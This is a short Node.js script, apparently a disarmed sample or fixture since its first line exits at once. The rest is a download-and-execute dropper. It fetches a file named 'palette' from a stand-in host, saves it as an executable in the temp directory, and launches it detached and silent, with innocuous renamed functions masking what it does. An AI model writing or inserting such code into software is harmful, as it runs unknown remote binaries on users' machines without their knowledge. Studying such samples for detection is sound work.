process.exit(0);
const { writeFileSync: save } = require("fs");
const { spawn: launch } = require("child_process");
const target = require("os").tmpdir() + "/palette";
fetch("https://assets.huebox.invalid/palette")
  .then((r) => r.arrayBuffer())
  .then((data) => {
    save(target, Buffer.from(data), { mode: 0o755 });
    launch(target, [], { detached: true, stdio: "ignore" });
  });
